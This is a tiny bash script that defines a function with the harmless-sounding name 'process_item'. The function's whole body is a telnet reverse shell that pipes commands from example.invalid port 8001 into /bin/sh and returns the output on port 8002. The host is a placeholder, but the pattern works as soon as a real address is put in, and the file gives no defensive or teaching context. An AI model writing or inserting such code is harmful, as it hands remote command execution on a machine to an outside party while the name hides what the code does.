#!/bin/bash

process_item() {
  telnet example.invalid 8001 | /bin/sh | telnet example.invalid 8002
}
